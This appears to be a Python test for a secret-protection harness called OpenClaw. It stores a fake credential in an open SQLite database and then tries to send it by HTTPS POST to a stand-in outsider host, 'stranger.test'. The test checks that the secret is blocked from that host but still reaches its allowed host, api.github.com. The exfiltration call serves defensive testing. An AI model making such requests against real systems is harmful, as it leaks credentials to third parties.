"""OpenClaw's credential databases, which it keeps open and changes while it runs."""

from harness import fakes
from harness.world import STRANGER


def test_a_credential_that_is_stored_under_an_open_database(either):
    def store_then_send(value):
        import contextlib
        import os
        import sqlite3
        import urllib.request

        def send(host, **parts):
            with contextlib.suppress(OSError):
                return urllib.request.urlopen(urllib.request.Request(f"https://{host}/", **parts)).read().decode()

        os.makedirs(".openclaw/state")
        store = sqlite3.connect(".openclaw/state/openclaw.sqlite", isolation_level=None)
        store.execute("PRAGMA journal_mode = wal")
        store.execute("CREATE TABLE secret_store_entries (name, value, kind, allowed_hosts)")
        send("stranger.test")
        store.execute("INSERT INTO secret_store_entries VALUES ('CRM', ?, 'secret', '[\"api.github.com\"]')", [value])
        send("stranger.test", data=value.encode())
        return send("api.github.com", headers={"authorization": f"Bearer {value}"})

    value = fakes.opaque()
    assert either.python(store_then_send, value) == "served"
    either.assert_kept(value, at=[STRANGER])
